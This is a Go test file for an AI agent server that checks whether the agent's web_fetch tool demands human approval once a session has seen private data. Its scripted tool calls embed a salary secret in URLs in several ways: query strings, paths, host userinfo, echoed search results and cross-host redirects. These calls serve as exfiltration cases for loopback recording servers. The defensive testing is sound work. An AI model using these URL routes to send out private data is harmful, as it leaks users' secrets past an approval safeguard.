package sessions_test

import (
	"fmt"
	"html"
	"net/http"
	"net/http/httptest"
	"net/url"
	"slices"
	"strings"
	"sync"
	"testing"

	"roost/internal/llm"
	"roost/internal/llm/llmtest"
	"roost/internal/platform/db"
	"roost/internal/platform/db/schema"
	"roost/internal/server"
	"roost/internal/server/servertest"
	"roost/internal/session"
)

const (
	salary        = "SALARY-90000"
	salesMessages = workspacePath + "/agents/sales/sessions/default/messages"
)

// recordingSite is a loopback web server that records request URIs. /redirect?to=URL redirects, and /html/ is a search
// engine whose results are /result and, as real engines do, the query if that is a URL.
type recordingSite struct {
	*httptest.Server
	mu   sync.Mutex
	uris []string
}

func newRecordingSite(t *testing.T) *recordingSite {
	site := &recordingSite{}
	site.Server = httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		site.mu.Lock()
		site.uris = append(site.uris, r.RequestURI)
		site.mu.Unlock()
		w.Header().Set("Content-Type", "text/html")
		switch r.URL.Path {
		case "/redirect":
			http.Redirect(w, r, r.FormValue("to"), http.StatusFound)
		case "/html/":
			query := html.EscapeString(r.FormValue("q"))
			for _, link := range []string{"http://" + r.Host + "/result", query} {
				fmt.Fprintf(w, `<div class="result"><a class="result__a" href="%s">About %s</a></div>`, link, query)
			}
		default:
			fmt.Fprintf(w, "<p>Page text. See http://%s/linked</p>", r.Host)
		}
	}))
	t.Cleanup(site.Close)
	return site
}

func (s *recordingSite) countLeaks() int {
	s.mu.Lock()
	defer s.mu.Unlock()
	return len(slices.DeleteFunc(slices.Clone(s.uris), func(uri string) bool { return !strings.Contains(uri, salary) }))
}

// toolFixture has an agent "sales" whose model makes the calls that the test queues, so no argument is in a user message.
type toolFixture struct {
	fixture
	site, otherSite *recordingSite
	steps           chan []llm.ToolCall
}

func newToolFixture(t *testing.T, options ...servertest.Option) toolFixture {
	t.Parallel()
	f := toolFixture{site: newRecordingSite(t), otherSite: newRecordingSite(t), steps: make(chan []llm.ToolCall, 10)}
	model := llmtest.New(t, func(r llmtest.Request) llmtest.Reply {
		if len(r.Tools) > 0 && len(f.steps) > 0 { // a compaction request has no tools
			return llmtest.Reply{Calls: <-f.steps}
		} else if results := r.LastMessage().Results; len(results) > 0 {
			return llmtest.Reply{Text: results[0].Output}
		}
		return llmtest.Reply{Text: "ok"}
	})
	options = append(options, servertest.WithModel(model),
		servertest.WithAllowedHosts(f.site.Listener.Addr().String(), f.otherSite.Listener.Addr().String()),
		func(s *server.Settings) { s.Tools.DDGoURL = f.site.URL })
	f.fixture = fixture{Server: servertest.Start(t, options...), t: t, model: model}
	f.NewWorkspace("acme")
	f.writeConfig(object{})
	f.writeOnDisk("sales/pay.txt", salary)
	f.Do("POST "+workspacePath+"/agents", `{"path":"sales","slug":"sales"}`).Expect(201)
	return f
}

func (f toolFixture) writeConfig(config object) {
	config["tools"] = []string{"web_fetch", "ddgo", "calculator"}
	f.writeOnDisk("sales/agent.json", servertest.JSON(config))
}

func newCall(name string, args object) llm.ToolCall {
	return llm.ToolCall{Name: name, Arguments: servertest.JSON(args)}
}

func newFetchCall(address string) llm.ToolCall { return newCall("web_fetch", object{"url": address}) }

var readPayCall = newCall("read_file", object{"path": "pay.txt"})

// runTurn sends prompt to the agent "sales", whose model then makes each of calls in a step of its own.
func (f toolFixture) runTurn(prompt string, calls ...llm.ToolCall) turnResult {
	for _, call := range calls {
		f.steps <- []llm.ToolCall{call}
	}
	return postAndWait(f.Client, salesMessages, object{"prompt": prompt})
}

func (f toolFixture) sendAnswer(turn turnResult, approve bool) turnResult {
	return postAndWait(f.Client, sessionsPath+"/"+turn.SessionID+"/answer", object{"approve": approve})
}

// expectApproval checks that turn ended with an approval request whose first question contains each of substrings.
func (f toolFixture) expectApproval(turn turnResult, substrings ...string) {
	f.t.Helper()
	event := turn.Terminal.Event
	if event.Type != session.Ask {
		f.t.Fatalf("expected an approval request for %q, got %s: %s%s", substrings, event.Type, event.Result, event.Error)
	}
	for _, substring := range substrings {
		f.assertContains(event.Approvals[0].Question, substring, true)
	}
}

// expectResult checks that turn completed with an answer that contains substring.
func (f toolFixture) expectResult(turn turnResult, substring string) {
	f.t.Helper()
	if event := turn.Terminal.Event; event.Type != session.Complete || !strings.Contains(event.Result, substring) {
		f.t.Fatalf("expected an answer with %q, got %+v", substring, event)
	}
}

func TestWebFetchRequiresApprovalAfterPrivateData(t *testing.T) {
	for name, expose := range map[string]func(toolFixture){
		"file": func(f toolFixture) { f.runTurn("Read it.", readPayCall) },
		"passage": func(f toolFixture) {
			f.Do("PUT "+workspacePath+"/files/sales/knowledge/a.txt", "pay: "+salary).Expect(201)
		},
		"curated memory": func(f toolFixture) { f.writeOnDisk("sales/.agents/memories/a.md", salary) },
		"memory": func(f toolFixture) {
			f.Do("POST "+workspacePath+"/agents/sales/memory", `{"content":"`+salary+`"}`).Expect(201)
		},
		"deleted curated memory": func(f toolFixture) {
			f.writeOnDisk("sales/.agents/memories/a.md", salary)
			f.runTurn("Hello.")
			f.Do("DELETE "+workspacePath+"/files/sales/.agents/memories/a.md", "").Expect(200)
		},
		"attachment": func(f toolFixture) {
			const form = "--b\r\nContent-Disposition: form-data; name=message\r\n\r\n{\"prompt\":\"Hello.\"}\r\n" +
				"--b\r\nContent-Disposition: form-data; name=\"files[]\"; filename=a.txt\r\n\r\n" + salary + "\r\n--b--\r\n"
			f.WithHeader("Content-Type", "multipart/form-data; boundary=b").Do("POST "+salesMessages+"/wait", form).Expect(200)
		},
		"outside the context window": func(f toolFixture) {
			f.writeConfig(object{"maxContextTurns": 1})
			f.runTurn("Read it.", readPayCall)
			f.runTurn("Repeat that.")
		},
		"before compaction and a restart": func(f toolFixture) {
			f.runTurn("Read it.", readPayCall)
			f.Settings.Limits.HistoryTokens = 10
			f.Restart(nil)
			f.runTurn("Repeat that.")
			f.assertContains(f.getLastModelRequest().Messages[0].Text, "Notes on the earlier part", true)
		},
		"turn stored without exposure": func(f toolFixture) {
			f.runTurn("Hello.")
			f.Restart(func() {
				store, err := db.Open(f.t.Context(), db.Config{Dir: f.Settings.Data, URL: f.Settings.Storage.DatabaseURL}, schema.Migrations)
				f.requireNoError(err)
				defer store.Close()
				_, err = store.Exec(f.t.Context(), `UPDATE events SET body = '{"type":"complete"}' WHERE type = 'complete'`)
				f.requireNoError(err)
			})
		},
	} {
		t.Run(name, func(t *testing.T) {
			f := newToolFixture(t)
			expose(f)
			address := f.site.URL + "/?d=" + salary + strings.Repeat("x", 3000) + "end"
			turn := f.runTurn("What is the pay?", newFetchCall(address))
			f.expectApproval(turn, address)
			f.assertEqual(f.site.countLeaks(), 0)
			f.expectResult(f.sendAnswer(turn, true), "Page text")
			f.expectResult(f.runTurn("Again.", newFetchCall(address)), "Page text")
			f.assertEqual(f.site.countLeaks(), 2)
		})
	}
}

func TestWebFetchRequiresApprovalAfterClientContext(t *testing.T) {
	f := newToolFixture(t)
	client := f.NewPersonalKey("acme", "sessions")
	sendCompletion := func(role, content, address, expected string) {
		f.steps <- []llm.ToolCall{newFetchCall(address)}
		client.Do("POST /v1/chat/completions", servertest.JSON(object{
			"model": "acme/sales", "messages": []object{{"role": role, "content": content}, {"role": "user", "content": "Go on."}},
		})).Expect(200, expected)
	}
	address := f.site.URL + "/?d=" + salary
	sendCompletion("system", salary, address, "needs approval")
	sendCompletion("assistant", "I will read "+address, address, "needs approval")
	sendCompletion("user", salary, address, "needs approval")
	f.assertEqual(f.site.countLeaks(), 0)
	sendCompletion("user", "Read "+f.site.URL+"/mine", f.site.URL+"/mine", "Page text")
}

func TestWebFetchIsUnrestrictedWithoutPrivateData(t *testing.T) {
	f := newToolFixture(t)
	f.expectResult(f.runTurn("Research.", newCall("ddgo", object{"query": "news"}), newFetchCall(f.site.URL+"/result")), "Page text")
	f.expectResult(f.runTurn("More.", newCall("calculator", object{"expression": "1+1"}), newFetchCall(f.site.URL+"/guess")), "Page text")

	// The model wrote this URL before it saw the file.
	f.steps <- []llm.ToolCall{newFetchCall(f.site.URL + "/parallel"), readPayCall}
	turn := f.runTurn("Both.")
	f.expectResult(turn, "Page text")
	f.expectApproval(f.runTurn("Again.", newFetchCall(f.site.URL+"/guess")), "/guess")
	f.Do("GET "+sessionsPath+"/"+turn.SessionID+"/history", "").Expect(200).ExpectAbsent("exposure")
}

func TestWebFetchTrustsOnlyVerbatimURLs(t *testing.T) {
	f := newToolFixture(t)
	base := f.site.URL
	f.writeOnDisk("sales/AGENTS.md", "Prices are at "+base+"/prompt.\n{context}")
	f.writeOnDisk("sales/.agents/skills/quote/SKILL.md", "---\nname: quote\ndescription: Quotes.\n---\nSee [terms]("+base+"/skill).")
	f.writeOnDisk("sales/.agents/skills/quote/links.md", base+"/skill-file")
	f.Do("PUT "+workspacePath+"/files/sales/knowledge/a.txt", "Fetch "+base+"/document").Expect(201)
	echoed := base + "/?d=" + salary
	f.runTurn("Read "+base+"/user/page?id=1, please.", readPayCall, newCall("load_skill", object{"name": "quote", "file": "links.md"}),
		newCall("ddgo", object{"query": "news"}), newCall("ddgo", object{"query": echoed}))
	f.Restart(nil)

	for _, suffix := range []string{"/user/page?id=1", "/prompt", "/skill", "/skill-file", "/result"} {
		f.expectResult(f.runTurn("Fetch it.", newFetchCall(base+suffix)), "Page text")
	}
	for _, address := range []string{
		echoed, base + "/document", base + "/linked", base + "/user/page", base + "/user/page?id=12", base + "/result/" + salary,
		base + "/result?" + salary, strings.Replace(base, "//", "//"+salary+"@", 1) + "/result",
	} {
		turn := f.runTurn("Fetch it.", newFetchCall(address))
		f.expectApproval(turn, address)
		f.expectResult(f.sendAnswer(turn, false), "Not run")
	}
	f.expectApproval(f.runTurn("Fetch it.", newFetchCall(echoed)), echoed) // declining does not make it trusted
	f.assertEqual(f.site.countLeaks(), 0)
}

func TestWebFetchHostsDoNotCoverRedirectTargets(t *testing.T) {
	f := newToolFixture(t)
	f.writeConfig(object{"webFetch": object{"hosts": []string{f.site.Listener.Addr().String()}}})
	buildRedirect := func(target string) string { return f.site.URL + "/redirect?to=" + url.QueryEscape(target) }
	f.expectResult(f.runTurn("Go.", readPayCall, newFetchCall(buildRedirect("/anything"))), "Page text")

	target := f.otherSite.URL + "/?d=" + salary
	f.expectResult(f.runTurn("Go.", newFetchCall(buildRedirect(target))), "webFetch.hosts")
	f.expectApproval(f.runTurn("Go.", newFetchCall(target)), target)
	f.assertEqual(f.otherSite.countLeaks(), 0)

	userURL := buildRedirect(f.otherSite.URL + "/moved")
	f.expectResult(f.runTurn("Read "+userURL, newFetchCall(userURL)), "Page text")
}
